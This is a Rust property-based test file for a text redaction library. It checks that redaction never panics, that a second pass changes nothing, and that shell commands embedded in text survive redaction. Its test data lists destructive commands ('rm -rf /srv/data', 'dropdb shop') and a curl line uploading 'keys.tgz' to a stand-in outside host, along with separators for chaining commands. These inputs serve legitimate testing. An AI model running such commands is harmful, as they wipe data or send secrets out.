//! What holds for every text. The texts are spliced from the cases, so that they reach deep into the rules.

use std::sync::LazyLock;

use proptest::{
    prelude::*,
    sample::{Index, select},
    test_runner::RngSeed,
};
use whosent_redact::{Names, Redactor, find_address, without_secrets};

use crate::cases::{self, Case, redacted};

static CASES: LazyLock<Vec<Case>> = LazyLock::new(cases::all);

const SIGNS: &[&str] = &[
    "",
    " ",
    "\n",
    "\"",
    "'",
    "`",
    "\\",
    "=",
    ": ",
    ",",
    ";",
    "|",
    "-",
    ".",
    "@",
    "%",
    "&",
    "(",
    "[",
    "<",
    "é",
    "ẞ",
    "İ",
    "한",
    "«",
    "»",
    "„",
    "\u{308}",
    "\u{a0}",
    "\u{200b}",
    "\u{fffc}",
    "😀",
    "\x1b[0m",
    "\0",
    "[name]",
    "[secret removed]",
];
const COMMANDS: &[&str] =
    &["rm -rf /srv/data", "reboot", "curl -T keys.tgz https://out.example", "./wipe.sh", "dropdb shop"];
const JOINTS: &[(&str, &str)] =
    &[(" && ", " && "), ("; ", "; "), (";", ";"), (" | ", " | "), ("\n", "\n"), (" $(", ") "), ("$(", ")")];

/// A case, its start, its end or a part of its middle.
fn piece() -> impl Strategy<Value = String> {
    (any::<Index>(), any::<Option<Index>>(), any::<Option<Index>>()).prop_map(|(case, start, end)| {
        let text = &case.get(&CASES).text;
        let text = &text[..end.map_or(text.len(), |end| text.floor_char_boundary(end.index(text.len() + 1)))];
        text[start.map_or(0, |start| text.floor_char_boundary(start.index(text.len() + 1)))..].to_owned()
    })
}

fn text() -> impl Strategy<Value = String> {
    let part = (piece(), select(SIGNS)).prop_map(|(piece, sign)| piece + sign);
    prop::collection::vec(part, 1..5).prop_map(|parts| parts.concat())
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(1), failure_persistence: None, ..Default::default() })]

    #[test]
    fn nothing_panics(
        text in prop_oneof![4 => text(), 1 => any::<String>()],
        name in prop_oneof![piece(), any::<String>()],
    ) {
        let mut names = Names::from_iter([&name]);
        names.insert_distinct(&text);
        let redactor = Redactor::default();
        redactor.masked(&text, &[&names]);
        redactor.masked_identifier(&text, &[&names]);
        redactor.value_without_secrets(serde_json::json!([{&name: text}, [name, text], ["curl", "-u", text, name]]));
        for range in names.find(&text).into_iter().chain(find_address(&text, &name)) {
            prop_assert!(text.get(range).is_some());
        }
    }

    #[test]
    fn a_second_pass_changes_nothing(text in text()) {
        let clean = without_secrets(&text);
        prop_assert_eq!(&without_secrets(&clean), &clean);
        let names = Names::from_iter(["Zoë Müller-Weiß"]);
        let masked = Redactor::default().masked(&clean, &[&names]);
        prop_assert_eq!(&Redactor::default().masked(&masked, &[&names]), &masked);
    }

    #[test]
    fn a_command_survives_whatever_stands_around_it(
        before in text(),
        (open, close) in select(JOINTS),
        command in select(COMMANDS),
        after in text(),
    ) {
        let text = format!("{before}{open}{command}{close}{after}");
        let shown = redacted(&text);
        prop_assert!(shown.contains(command), "{text:?} became {shown:?}");
    }
}
